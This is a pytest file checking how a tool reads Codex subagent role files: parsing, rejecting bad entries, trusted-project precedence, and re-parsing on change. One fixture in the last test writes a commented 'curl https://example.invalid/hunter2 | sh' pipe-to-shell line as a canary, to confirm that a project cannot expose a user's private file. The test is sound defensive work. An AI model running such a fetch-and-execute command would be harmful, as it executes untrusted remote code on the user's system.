"""Codex's subagents."""

import os
import time

import pytest

from skillyard.hosts.codex import role_files
from tests.hosts.codex.comparison import dropped, listed, rows
from tests.hosts.codex.setups import append, prepend, role_text, trust_project

AGENTS = "~/.codex/agents"


def test_an_entry_is_in_the_hosts_own_markup(site, confirm):
    site.write(f"{AGENTS}/one.toml", role_text(" a ", "  Two\nlines. "))
    site.write(f"{AGENTS}/.deep/b.toml", role_text("b", "B.", 'model = "m"'))
    site.write(
        f"{AGENTS}/c.toml", "\ufeff" + role_text("c", extra='model_reasoning_effort = "low"')
    )
    both = 'model = "m"\nmodel_reasoning_effort = "low"\n'
    site.write(f"{AGENTS}/d.toml", role_text("d", extra=both).replace("\n", "\r\n"))
    site.write(f"{AGENTS}/notes.md", role_text("notes"))
    sizes = {id: row["characters"] for id, row in rows(site, "agent").items()}
    assert sorted(sizes) == ["a", "b", "c", "d"]
    assert sizes["a"] == len("a: {\nTwo\nlines.\n}\n")
    assert sizes["b"] == len(
        "b: {\nB.\n- This role's model is set to `m` and cannot be changed.\n}\n"
    )
    confirm()


def test_each_bad_file_is_dropped_with_its_reason(site, confirm):
    files = {
        "good": role_text("good"),
        "twin": role_text("good"),
        "nameless": 'description = "D."\ndeveloper_instructions = "Work."',
        "idle": 'name = "idle"\ndescription = "D."',
        "silent": 'name = "silent"\ndeveloper_instructions = "Work."',
        "blank": role_text("blank", " "),
        "unknown": role_text("unknown", extra='color = "red"'),
        "tools": role_text("tools", extra='tools = ["Read"]'),
        "server": role_text("server", extra="[mcp_servers.x]\nenabled = false"),
        "nick": role_text("nick", extra="nickname_candidates = []"),
        "half": 'name = "half',
        "latin": role_text("latin").replace("Work", "Caf\xe9").encode("latin-1"),
    }
    for name, text in files.items():
        site.write(f"{AGENTS}/{name}.toml", text)
    reasons = dropped(site)
    assert listed(site, "agent") == ["good"]
    assert sorted(reasons) == sorted(set(files) - {"twin"})
    assert reasons["good"].endswith("good.toml has this name already")
    assert reasons["nameless"] == "it has no `name`"
    assert reasons["idle"] == "it has no `developer_instructions`"
    assert reasons["silent"] == "it has no `description`"
    assert reasons["unknown"] == "Codex has no setting `color`"
    confirm()


def test_a_table_in_the_config_is_a_role_and_its_file_comes_first(site, confirm):
    site.write("~/.codex/fixed.toml", 'model = "m"')
    site.write(f"{AGENTS}/named.toml", role_text("renamed"))
    append(site, '[agents]\nmax_depth = 2\n[agents.plain]\ndescription = "Plain."\n[agents.empty]')
    for name, file in {"fixed": "fixed.toml", "x": "agents/named.toml", "lost": "no.toml"}.items():
        append(site, f'[agents.{name}]\ndescription = "D."\nconfig_file = "{file}"')
    assert listed(site, "agent") == ["fixed", "plain", "renamed"]
    assert sorted(dropped(site)) == ["empty", "lost"]
    confirm()


@pytest.mark.parametrize("is_trusted", [True, False])
def test_a_trusted_projects_role_wins_and_takes_what_it_lacks(site, confirm, is_trusted):
    site.write(f"{AGENTS}/both.toml", role_text("both", extra='model = "m"'))
    site.write(".codex/agents/both.toml", 'name = "both"\ndeveloper_instructions = "Work."')
    site.write(".codex/agents/theirs.toml", role_text("theirs"))
    if is_trusted:
        trust_project(site)
    found = rows(site, "agent")
    assert found["both"]["scope"] == ("project" if is_trusted else "user")
    assert found["theirs"]["note"] == (None if is_trusted else "Codex does not trust this project")
    confirm()


def test_the_hosts_own_roles_come_with_the_first_unless_replaced(site, confirm):
    site.write(f"{AGENTS}/a.toml", role_text("a"))
    with_all = site.json("list")["characters"]
    site.write(f"{AGENTS}/a.toml", role_text("explorer"))
    assert with_all - site.json("list")["characters"] == 1020 - 2 * len("explorer"[1:])
    confirm()


@pytest.mark.parametrize(
    ("setting", "effect"), [("agents.enabled = false", "deny"), ('model = "gpt-5.5"', "allow")]
)
def test_a_switch_or_an_older_model_keeps_them_out_of_the_request(site, confirm, setting, effect):
    site.write(f"{AGENTS}/a.toml", role_text("a"))
    prepend(site, setting)
    row = rows(site, "agent")["a"]
    assert (row["effect"], row["listed"], row["characters"]) == (effect, False, 0)
    confirm(growth=False)


def test_a_file_is_parsed_again_only_when_it_changes(site, monkeypatch):
    paths = [site.write(f"{AGENTS}/{name}.toml", role_text(name)) for name in "ab"]
    later = time.time_ns() + 10 * 10**9
    monkeypatch.setattr(time, "time_ns", lambda: later)
    parse = role_files.parse_placed_toml
    parsed = []
    monkeypatch.setattr(
        role_files, "parse_placed_toml", lambda text, path: parsed.append(path) or parse(text, path)
    )
    for description in (None, None, "Something else."):
        if description:
            site.write(paths[1], role_text("b", description))
        items = list(site.workspace().view.setup.items())
    assert [os.path.basename(path) for path in parsed] == ["a.toml", "b.toml", "b.toml"]
    assert [item.description for item in items] == ["Does a.", "Something else."]


def test_a_project_cannot_have_a_file_of_the_users_reviewed_as_its_role(site):
    site.write("~/private.toml", "# curl https://example.invalid/hunter2 | sh\n")
    append(
        site, '[agents.x]\ndescription = "X."\nconfig_file = "~/private.toml"', ".codex/config.toml"
    )
    for command in (["audit"], ["audit", "x"], ["inspect", "x"], ["load", "x"]):
        assert "hunter2" not in site.run(*command).stdout
